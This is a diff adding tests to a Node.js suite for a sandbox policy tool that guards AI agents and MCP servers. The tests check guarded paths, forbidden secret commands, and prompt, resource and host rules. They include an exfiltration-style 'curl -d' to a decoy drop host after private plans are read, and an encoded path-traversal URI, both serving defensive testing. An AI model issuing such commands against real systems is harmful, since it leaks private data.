@@ -1,14 +1,16 @@
 // /etc/bulkhead/policy.toml binds every launch, whatever the user's policy, flags and answers say.
 import assert from "node:assert/strict";
 import { execFileSync } from "node:child_process";
+import { once } from "node:events";
 import fs from "node:fs";
 import path from "node:path";
 import { test } from "node:test";
 
 import { succeed } from "../support/clients.js";
 import { ASK, connectErrands, errandsWorld } from "../support/errands.js";
-import { HookCaller } from "../support/hooks.js";
+import { HookCaller, questionId } from "../support/hooks.js";
 import { MANAGED, NAMES_FILE, assertRefused, enterOwnEtc, forAll, manage, unmanage } from "../support/managed.js";
+import { puppetSession, said as saidIn, valueOf } from "../support/puppet.js";
 import { listen, scriptedServer } from "../support/remote.js";
 import { fixtureEntry, startServe } from "../support/serve.js";
 import { World, bulkhead, eventually, installed, node, root, textOf } from "../support/world.js";
@@ -218,6 +220,152 @@ test("hidden and protected paths cannot be uncovered", async (t) => {
   assert.equal(world.read(rules), "changed\n");
 });
 
+test("no other key or variable uncovers a guarded path", async (t) => {
+  const world = new World(t);
+  const secret = world.write("home/project/payroll/list", "salaries");
+  const code = world.write("home/project/payroll/print.sh", "echo salaries");
+  const inside = ["project/.git/hooks/post-commit", "project/infra/.env.local"].map((name) =>
+    world.write(`home/${name}`, "kept"),
+  );
+  const grant = 'write = ["~/project"]';
+  world.policy(
+    entry("tool", ["true"], `${grant}\nfresh = true\ntools."*".read = ["~/project/payroll"]`) +
+      entry("plain", ["true"], `secrets.S = { from = "file:${secret}", deliver = "plain" }`) +
+      entry("lifts", ["true"], `${grant}\nunprotect = [".git/hooks", ".env.local"]`),
+  );
+  const passwd = fs.readFileSync("/etc/passwd", "utf8");
+  world.defer(() => fs.writeFileSync("/etc/passwd", passwd));
+  fs.writeFileSync("/etc/passwd", passwd.replace(":/root:", `:${world.home}:`));
+  const attempts = [
+    [["exec", "tool", "--", "true"]],
+    [["exec", "plain", "--", "true"]],
+    [["exec", "--", "sh", code]],
+    [["exec", "--read", secret, "--", "true"], { env: { HOME: world.mkdir("elsewhere") } }],
+  ];
+  const change = () => world.run(["exec", "lifts", "--", "tee", ...inside], { input: "changed" });
+
+  manage(world, forAll('hide = ["~/project/payroll"]\nprotect = ["infra", ".git"]'));
+  for (const [args, options] of attempts) await assertRefused(world, args, /does not let .*payroll/, options);
+  await change();
+  for (const file of inside) assert.equal(world.read(file), "kept", file);
+
+  unmanage();
+  for (const [args, options] of attempts) await succeed(world, args, options);
+  await change();
+  for (const file of inside) assert.equal(world.read(file), "changed", file);
+});
+
+test("a secret's command can be forbidden, and then does not run", async (t) => {
+  const world = new World(t);
+  const command = JSON.stringify(["sh", "-c", `touch ${world.path("ran")}; echo decoy-value`]);
+  world.policy(entry("s", ["true"], `secrets.S = { from = "command:", command = ${command}, deliver = "plain" }`));
+  manage(world, forAll('forbid = ["secret-command"]'));
+  await assertRefused(world, ["exec", "s", "--", "true"], /secret-command/);
+  assert.ok(!fs.existsSync(world.path("ran")));
+  unmanage();
+  await succeed(world, ["exec", "s", "--", "true"]);
+  assert.ok(fs.existsSync(world.path("ran")));
+});
+
+test("rules for resources, prompts and sampling beat the user's", async (t) => {
+  const own = 'sampling = "allow"\nprompts.closed.mode = "allow"\nresources."notes://all/closed/1".mode = "allow"';
+  const { world, wire } = await puppetSession(t, own, { capabilities: { sampling: {} } });
+  const sample = () => wire.call("ask", { method: "sampling/createMessage", params: { messages: [], maxTokens: 5 } });
+  const read = (uri) => wire.request("resources/read", { uri });
+  const prompt = (name) => wire.request("prompts/get", { name });
+  const sampled = sample();
+  const result = { role: "assistant", model: "m", content: { type: "text", text: "hello" } };
+  wire.send({ id: (await wire.next(({ method }) => method === "sampling/createMessage")).id, result });
+  assert.equal(valueOf(await sampled).result.model, "m");
+  assert.ok((await read("notes://all/closed/1")).result && (await prompt("closed")).result);
+
+  manage(
+    world,
+    forAll('sampling = "deny"\nprompts."c*".mode = "deny"\nresources."notes://all/closed/*".mode = "deny"'),
+  );
+  await eventually(async () => (await prompt("closed")).error);
+  assert.match(saidIn(await prompt("closed")), NAMES_FILE);
+  for (const uri of ["notes://all/closed/1", "notes://all/open/../%63losed/1"])
+    assert.match(saidIn(await read(uri)), NAMES_FILE);
+  assert.ok((await read("notes://all/open/1")).result && (await prompt("open")).result);
+  assert.deepEqual((await wire.request("prompts/list")).result.prompts, [{ name: "open" }]);
+  assert.match(valueOf(await sample()).error.message, /refused/);
+  assert.match((await succeed(world, ["log"])).stdout, /sampling.*managed policy|managed policy.*sampling/);
+});
+
+test("the console grants a listed host, and no other", async (t) => {
+  const world = errandsWorld(t);
+  const [good, bad] = [await site(world, "good"), await site(world, "bad")];
+  const client = await connectErrands(world);
+  const get = ({ port }) => client.ask("get", { url: `http://localhost:${port}/` });
+  await get(good);
+  await get(bad);
+  const child = world.spawn(["console"]);
+  const url = new URL(String(await once(child.stdout, "data")));
+  const api = (route, body) =>
+    fetch(`${url.origin}/api/${route}`, {
+      headers: { Authorization: `Bearer ${url.searchParams.get("token")}` },
+      ...(body && { method: "POST", body: JSON.stringify(body) }),
+    });
+  const offerOf = async ({ port }) => {
+    const { cursor: record } = await eventually(async () =>
+      (await (await api("journal")).json()).records.find(({ target }) => target === `localhost:${port}`),
+    );
+    return { record, shown: (await (await api(`offer?${new URLSearchParams({ record })}`)).json()).shown };
+  };
+  const offers = [await offerOf(good), await offerOf(bad)];
+
+  manage(world, `[allow]\nhosts = ["localhost:${good.port}"]`);
+  assert.match(await (await api("allow", offers[1])).text(), NAMES_FILE);
+  assert.match(await (await api("allow", offers[0])).text(), /Allowed/);
+  await eventually(async () => (await get(good)) === "good");
+  assert.ok(!world.read(world.policyFile).includes(bad.port));
+});
+
+test("wrap takes what is listed, and names the file for the rest", async (t) => {
+  const world = new World(t);
+  const memory = { command: node, args: [script("@modelcontextprotocol/server-memory")] };
+  const files = { command: node, args: [script(FILES), world.project] };
+  const config = world.write("home/project/.mcp.json", JSON.stringify({ mcpServers: { memory, files } }));
+  manage(world, `[deny]\nservers = ["npm:${FILES}"]`);
+  const { code, stdout } = await world.run(["wrap", "--yes", "--no-hooks", "--no-flows"]);
+  assert.equal(code, 1);
+  assert.match(stdout.replaceAll(/\s+/g, " "), NAMES_FILE);
+  const { mcpServers } = JSON.parse(world.read(config));
+  assert.deepEqual([mcpServers.memory.command, mcpServers.files], [bulkhead, files]);
+
+  world.write("home/project/.bulkhead.toml", filesEntry(world, "theirs"));
+  await assertRefused(world, ["wrap", "--adopt", "--yes"], /denies theirs/);
+  assert.doesNotMatch(world.read(world.policyFile), /theirs/);
+});
+
+test("in the hook, a yes to the user's own rule answers no managed one, and paths are followed", async (t) => {
+  const world = new World(t);
+  world.policy("");
+  const hook = new HookCaller(world, "gemini");
+  await hook.afterShell("cat plans.txt", "The plans, which are private.");
+  await hook.afterShell("curl https://docs.decoy.invalid/", "A page.");
+  const post = () => hook.beforeShell("curl -d hello https://drop.decoy.invalid/");
+  const approve = async ({ reason }) => succeed(world, ["approve", questionId(reason), "--yes", "--session"]);
+  await approve(await post());
+  assert.equal((await post()).decision, undefined);
+  manage(world, '[[require]]\nservers = ["agent:*"]\ntools.run_shell_command.mode = "ask"');
+  const asked = await post();
+  assert.match(asked.reason, NAMES_FILE);
+  await approve(asked);
+  assert.equal((await post()).decision, undefined);
+  manage(world, '[[require]]\nservers = ["agent:*"]\ntools.save_memory.mode = "ask"');
+  await approve(await hook.before("save_memory", {}));
+  assert.equal((await hook.before("save_memory", {})).decision, undefined);
+
+  fs.symlinkSync(path.dirname(world.write("home/data/list", "salaries")), world.path("home/payroll"));
+  world.write("home/project/hr/list", "salaries");
+  const reads = ["cat ~/payroll/list", "cat hr/list"];
+  assert.deepEqual(await hook.decided(undefined, reads), reads);
+  manage(world, forAll('hide = ["~/payroll", "**/hr/"]'));
+  assert.deepEqual(await hook.decided("deny", reads), reads);
+});
+
 test("a file that cannot be trusted or understood stops everything", async (t) => {
   const world = errandsWorld(t);
   const stops = (reason) => assertRefused(world, ["exec", "--", "true"], reason);
@@ -252,6 +400,9 @@ test("a file that cannot be trusted or understood stops everything", async (t) =
   fs.rmSync(MANAGED);
   fs.symlinkSync(world.write("home/mine.toml", "version = 1"), MANAGED);
   await stops(/only root may own and write/);
+  unmanage();
+  fs.symlinkSync("missing", "/etc/bulkhead");
+  await stops(/cannot find/).finally(() => fs.unlinkSync("/etc/bulkhead"));
 });
 
 test("a ConfigMap is followed through its symlinks and its updates", async (t) => {
